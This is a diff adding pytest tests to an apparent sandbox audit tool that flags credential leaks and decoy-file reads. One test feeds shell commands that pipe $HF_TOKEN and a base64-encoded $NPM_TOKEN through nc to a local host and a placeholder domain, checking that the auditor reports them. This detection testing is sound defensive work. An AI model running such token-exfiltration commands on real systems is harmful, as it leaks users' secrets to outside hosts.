@@ -6,7 +6,7 @@ import pytest
 
 from support import schemas, trees
 from support.audits import Audit, found
-from support.package_registry import deb, npm_tarball, wheel
+from support.package_registry import PackageRegistry, deb, npm_tarball, wheel
 
 pytestmark = pytest.mark.trimmed_on("docker", "podman", "guest")
 
@@ -72,6 +72,29 @@ def test_values_of_decoys_are_found_where_they_turn_up(audit, project):
     rules = found(report)
     assert len(rules.pop("credential-leak")) == 3
     assert rules == {"decoy-read": {"/root/.npmrc"}, "credential-read": {"/sandbox/.env"}}
+
+
+@pytest.mark.kept_on("docker")
+def test_values_of_decoys_are_found_in_plain_requests(audit):
+    with PackageRegistry() as server:
+        report = audit.report(rf"""
+            printf 'GET / HTTP/1.0\r\nContent-Length: %d\r\n\r\n%s' ${{#HF_TOKEN}} $HF_TOKEN |
+                nc {server.host.replace(":", " ")}
+            printf 'GET http://refused.invalid/?%s HTTP/1.0\r\n\r\n' $(echo $NPM_TOKEN | base64) |
+                nc 127.0.0.1 ${{HTTP_PROXY##*:}}""", "--allow-host", server.host)
+    assert {(row["in"], row["place"]): row["decoys"] for row in report["leaks"]} == {
+        ("request", "127.0.0.1"): ["$HF_TOKEN"], ("request", "refused.invalid"): ["$NPM_TOKEN"]}
+    assert found(report)["credential-leak"] == {"127.0.0.1", "refused.invalid"}
+
+
+@pytest.mark.native
+@pytest.mark.host_paths
+def test_tool_of_the_user_may_read_its_own_configuration(vitro, work):
+    trees.make_programs(work / "bin",
+                        dict.fromkeys(["npm", "other"], "#!/bin/sh\nread _ < $FILE\n"))
+    report = Audit(vitro).report("FILE=~/.npmrc npm; FILE=~/.pypirc other",
+                                 "--tool", work / "bin/npm", "--tool", work / "bin/other")
+    assert [path.split("/")[-1] for path in found(report)["decoy-read"]] == [".pypirc"]
 
 
 @pytest.mark.native
